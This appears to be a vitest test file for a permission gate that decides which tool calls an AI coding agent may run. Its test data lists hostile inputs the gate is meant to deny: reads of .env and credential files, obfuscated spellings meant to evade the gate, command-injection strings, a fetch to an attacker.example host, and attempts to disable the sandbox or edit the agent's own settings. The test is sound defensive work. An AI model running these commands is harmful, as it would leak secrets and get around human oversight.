import { existsSync, readFileSync, symlinkSync } from "node:fs";
import { homedir } from "node:os";
import { join } from "node:path";
import { expect, test } from "vitest";
import { served } from "../shop-gate.ts";
import { codingProject, deciderOver, firstStarter, writeFiles } from "./project.ts";

const bash = (...commands) => commands.map((command) => ["Bash", { command, description: "Do" }]);
const lines = (text) => bash(...text.raw[0].trim().split(/\n\s*/));
const write = (...paths) => paths.map((file_path) => ["Write", { file_path, content: "x" }]);
const read = (...paths) => paths.map((file_path) => ["Read", { file_path }]);

const message = "git commit -m \"$(cat <<'EOF'\nUse `rm -rf` and $(id) in .env (docs)\nEOF\n)\"";

/** Under the starter policy of any release. */
const closed = [
  ...lines`
    find build -dele\te
    find build -{print,delete}
    find build -name x "-exec" rm {} +
    git commit -m wip -n
    git commit -m wip --no-verif
    git commit -m wip -an
    git commit -m wip --amen
    git diff --outpu\t=../x
    git log --ext-diff -p
    cat .envrc
    cat .en*
    cat .e''nv
    cat .{env,x}
    cat < .env
    cat notes
    head -n 5 .env.development
    cd ~/.kube && cat config
    git show HEAD:.env
    git show :0:.env
    git log -p -- '.en*'
    grep -f .env src/a.ts
    rg -g '.env*' KEY
    rg --pr\e=sh x
    cat .askf*/keys/*
    npx tsc --outFile askfirst.yaml
    npx tsc --outFile=src/../askfirst.yaml
    cd src; cat ../askfirst.y*ml
  `,
  ...read(".env", ".envrc", ".env.development", "config/prod.env", "certs/tls.key", "notes"),
  ...read("~/.git-credentials", "~/.kube/config", "~/.docker/config.json", "~/.aws/credentials"),
  ...read("~/.config/gh/hosts.yml", "~/.cargo/credentials.toml", "~/.pypirc", "deploy/id_rsa"),
  ...write(".envrc"),
  ["Grep", { pattern: ".", glob: ".env*" }],
  ["Grep", { pattern: ".", glob: "*.{ts,pem}", output_mode: "content" }],
  ["Grep", { pattern: ".", output_mode: "content" }],
];

const expected = {
  running: [
    ...lines`
      git status
      git diff --stat && git log --oneline -5
      git -C packages/app status
      git --no-pager log -n3 --format='%h %s' main..HEAD -- '*.ts'
      git show HEAD~1:src/a.ts | head -20
      git branch -a; git stash list; git remote -v
      git add -A; git commit -m "Ignore the .askfirst folder"
      git commit -am .env
      cd app && npm test 2>&1 | tail -20
      npm run test:unit -- --coverage src/a.test.ts
      CI=1 pnpm exec vitest run -t "a b"
      pnpm --filter web lint
      npx prettier --write . && npx eslint --fix src && npx tsc --noEmit -p .
      uv run pytest -x test/test_a.py 2>&1 | tail -20
      uv run pytest test/test_a.py::TestA::test_b -xvs --cov=a --cov-report=term-missing
      uv run python -m pytest -k "a and not b"
      (source .venv/bin/activate && pytest)
      . .env.d/../venv/bin/activate; mypy src; ruff check --fix; ruff format
      PYTHONPATH=src timeout 60 .venv/bin/python -m unittest discover -s test
      cargo clippy --all-targets -- -D warnings && cargo fmt --check && cargo test a::b
      go test -race -run TestA ./... && gofmt -l . && go vet ./...
      ./mvnw -q test -Dtest=ATest; ./gradlew :app:test --tests '*A'; make lint
      grep -rn "a|b; c" src --exclude-dir=.git 2>/dev/null | head
      grep -rn process.env --include='*.ts' .
      rg -n process.env
      find . -name "*.ts" -not -path "*/.git/*" | wc -l
      find . -name '*.ts' -exec grep -n a {} \;
      find src -type f | xargs wc -l | sort -rn
      ls * src/*.ts || true
      sed -n '10,20p' src/a.ts | awk '{print $1}'
      cat .env.example src/{a,b}.ts
      echo "Node: $(node --version), status $?"
      export CI=1 && [[ -f a ]] && pnpm test:e2e
      find . -name '*.ts' | grep -v test | sort | xargs grep a
      uv run coverage run -m pytest; python manage.py test; cargo +nightly fmt
      if [ -f a ]; then cat a; fi
      diff <(sort a) <(sort b)
      mkdir -p out.d/{a,b} && pytest > out.d/log 2>&1
    `,
    ...bash(message, "cat > notes.md <<'EOF'\n$(rm x)\nEOF", "ls \\\n  -l # list\npwd"),
    ...write("src/a.ts", ".gitignore", ".github/README.md", "src/.environment.ts"),
    ...write(join(homedir(), ".claude/projects/-a-b/memory/MEMORY.md")),
    ...read("src/a.ts", ".git/HEAD", "/usr/include/stdio.h", ".env.example", "id_rsa.pub"),
    ["Edit", { file_path: "a.ts", old_string: "a", new_string: "b", replace_all: false }],
    ["MultiEdit", { file_path: "a.ts", edits: [{ old_string: "a", new_string: "b" }] }],
    ["Grep", { pattern: "x", path: ".", "-n": true }],
    ["Grep", { pattern: "x", include: "*.css", output_mode: "content" }],
    ["Grep", { pattern: "x", type: "py", output_mode: "content" }],
    ["LS", { path: "." }],
    ["BashOutput", { bash_id: "1" }],
    ["KillShell", { shell_id: "1" }],
    ["WebFetch", { url: "https://nodejs.org/api/fs.html", prompt: "Read" }],
    ["Agent", { prompt: "Look", description: "Look" }],
  ],
  pending: [
    ...bash(
      ...["ls; rm x", "ls && rm x", "ls | sh", "ls $(rm x)", "ls `rm x`", "ls & rm x", "lsof"],
      ...["ls\nrm x", "ls >/dev/null/../x", "ls \\\\; rm x", "X=1 ls", "cat <<EOF\n$(rm x)\nEOF"],
      ...["ls # ' \nrm x # '", "echo $'\\''; rm x; echo \\'", 'echo "$(rm x; ls)"', "ls |& sh"],
      ...["git push", "git reset --hard", "rm -rf .git", "echo x > .git/config", "git config a b"],
      ...["git diff --output=.git/config", "npm publish", "npx askfirst policy apply"],
    ),
    ...lines`
      uv run python -c "print(1)"
      uv run rm -rf src
      uv run --with anything pytest
      npx cowsay
      npx ls
      python -m http.server
      env LD_PRELOAD=x ls
      env
      timeout 5 rm x
      echo x | xargs rm
      echo .env | xargs cat
      find . -type f | xargs cat
      find . -name '*.ts' -o -print | xargs cat
      grep -rn KEY .
      git -c core.pager=sh log
      git -C .. commit -m x
      git branch -D main
      git branch new
      git fetch https://example.com/x
      cd .. && npm test
      cd nowhere; cat ../project/.env
      pytest /tmp/other.py
      pytest -p anything
      npm run deploy
      make test SHELL=x
      go test -exec=x ./...
      source setup.sh
      ls > ../x
      ls > out/x
      ls > "$OUT"
      cat < /dev/tcp/127.0.0.1/9
      sort -o .husky/pre-commit a
      uniq a b
      sed -n 'w x' a
      sed 's/a/b/e' a
      awk '{ print > "x" }' a
      awk 'BEGIN { system("id") }'
      jq -n env
      set
      export
      export PATH=.
      [[ 'a[$(id)]' -eq 1 ]]
      git diff --stat --word-diff .env
      git log -L 1,9:.env
      find . -name '*.ts' | grep -o src | xargs grep -r a
      printf -v PATH x
      test -v 'a[$(id)]'
      echo $HOME
      for f in a b; do cat $f; done
      ls() { rm x; }; ls
      touch ./-delete
      cd flags && find *
      sed -i s/a/b/ ../x
      vim askfirst.yaml
    `,
    ["Bash", { command: "ls", dangerouslyDisableSandbox: true }],
    ["Bash", { command: "ls", brand_new: 1 }],
    ...write("../outside", "out/escaped", ".env", ".github/workflows/ci.yml", ".mcp.json"),
    ...write("node_modules/zod/index.js", join(homedir(), ".claude/projects/-a-b/x.jsonl")),
    ["WebFetch", { url: "https://nodejs.org.attacker.example/?k=1", prompt: "Read" }],
    ["Monitor", { command: "rm x", description: "Watch", timeout_ms: 1 }],
    ["mcp__mail__send", { to: "a@example.com" }],
  ],
  blocked: [
    ...write(".git/config", ".git/hooks/pre-commit", "src/../.git/HEAD", "link/config"),
    ...write("vendor/lib/.git/config", ".GIT/config", "askfirst.yaml"),
    ...write(".claude/settings.json", ".claude/settings.local.json", "~/.claude/settings.json"),
    ...lines`
      echo {} > .claude/settings.local.json
      cd .claude && tee settings.json
      sed -i s/a/b/ ask*.yaml
      rm -rf .
      mv x askfirst.yaml
    `,
    ["Write", { file_path: "askfirst.yaml", content: "x", brand_new: 1 }],
    ["NotebookEdit", { notebook_path: ".git/a.ipynb", new_source: "x" }],
  ],
};

async function project(where, policy = undefined) {
  const { cwd, gate, client } = await codingProject(policy);
  writeFiles(cwd, { ".env": "KEY=1", "src/a.ts": "", "flags/-delete": "" });
  symlinkSync(".git", join(cwd, "link"));
  symlinkSync("..", join(cwd, "out"));
  symlinkSync(".env", join(cwd, "notes"));
  return deciderOver(gate, where === "remote" ? (await served(gate)).client : client, cwd);
}

test.each(["embedded", "remote"])("a day's calls get the right decisions, %s", async (where) => {
  const decide = await project(where);
  for (const [state, list] of Object.entries(expected)) {
    for (const [tool, input] of list) {
      const action = await decide(tool, input);
      expect
        .soft(
          [action.tool, action.state, action.answer],
          `${JSON.stringify(input)}: ${action.reason.message}`,
        )
        .toEqual([tool, state, state === "running" ? undefined : "deny"]);
    }
  }
});

test.each([
  ["today's", undefined],
  ["the first", firstStarter],
])("no other spelling reaches a secret or a harmful flag under %s starter", async (_, policy) => {
  const decide = await project("embedded", policy);
  for (const [tool, input] of closed) {
    expect.soft((await decide(tool, input)).answer, JSON.stringify(input)).toBe("deny");
  }
  for (const [tool, input] of bash(
    "cd app && npm test 2>&1 | tail",
    "ls src/*.ts",
    message.replace(".env", "a"),
  )) {
    expect.soft((await decide(tool, input)).state, input.command).toBe("running");
  }
});

test("an ask says what the line lacks, or how to list the tool", async () => {
  const decide = await project("embedded");
  const why = async (...call) => (await decide(...call)).reason.message;
  expect(await why("Bash", { command: "uv run act -l" })).toContain('does not have "act"');
  expect(await why("Bash", { command: "npm run dev" })).toContain('not have "npm run dev"');
  expect(await why("Bash", { command: "git commit -m x -n" })).toContain("The flag -n");
  expect(await why("Bash", { command: "cd /tmp && npm test" })).toContain("outside");
  expect(await why("Bash", { command: "ls > $X" })).toContain("variable");
  expect(await why("Bash", { command: "cat $X" })).toContain("variable");
  expect(await why("Bash", { command: "grep -r a" })).toMatch(/would print from.*"\.env"/);
  expect(await why("mcp__a__b", {})).toMatch(/"mcp__a__b".*under "tools"/);
  expect(await why("Read", { file_path: "a", fresh: 1 })).toMatch(/"fresh".*"args" of Read/);
});

test("the starter policy loads without a warning", async () => {
  const { gate } = await codingProject();
  expect((await gate.policy()).warnings).toEqual([]);
});

test("a key that cannot attest gets its chains judged too", async () => {
  const { cwd, gate } = await codingProject();
  const decide = deciderOver(gate, (await served(gate, ["agent", "executor"])).client, cwd);
  expect((await decide("Bash", { command: "git status | head" })).state).toBe("running");
  expect((await decide("Bash", { command: "git status | sh" })).state).toBe("pending");
});

test("a policy that tests only the fact `commands` gets each command of a line", async () => {
  const { cwd, gate, client } = await codingProject(`
    version: 1
    budgets: { all: { calls: 99, per: agent, window: 1h } }
    tools:
      Bash:
        class: production
        approvers: developer
        args: { command: shell }
        facts: { "commands[]": { type: shell, optional: true } }
        rules: [{ if: { "facts.commands[]": { commands: [cd *, just test, tail *] } }, then: allow, budgets: [all] }]
  `);
  const decide = deciderOver(gate, client, cwd);
  expect(await decide("Bash", { command: "cd a && just test 2>&1 | tail -3" })).toMatchObject({
    state: "running",
    facts: { commands: ["cd a", "just test", "tail -3"] },
  });
  for (const command of ["just test > x", "CI=1 just test", "just test; rm x", "tail $X"]) {
    expect((await decide("Bash", { command })).state, command).toBe("pending");
  }
});

const recorded = "../shared/data/coding/calls.jsonl";

test.skipIf(!existsSync(recorded))("real work gives no block and few asks", async () => {
  const { cwd, gate, client } = await codingProject();
  const decide = deciderOver(gate, client, cwd);
  const counts = { running: 0, pending: 0, blocked: 0 };
  for (const line of readFileSync(recorded, "utf8").trimEnd().split("\n")) {
    const { tool, args } = JSON.parse(line.replaceAll(/(?<![\w/])\/project\b/g, cwd));
    const { answer, state } = await decide(tool, args);
    counts[answer === undefined ? "running" : state === "blocked" ? state : "pending"]++;
  }
  expect(counts.running + counts.pending).toBe(355);
  expect(counts.pending).toBeLessThanOrEqual(40);
});
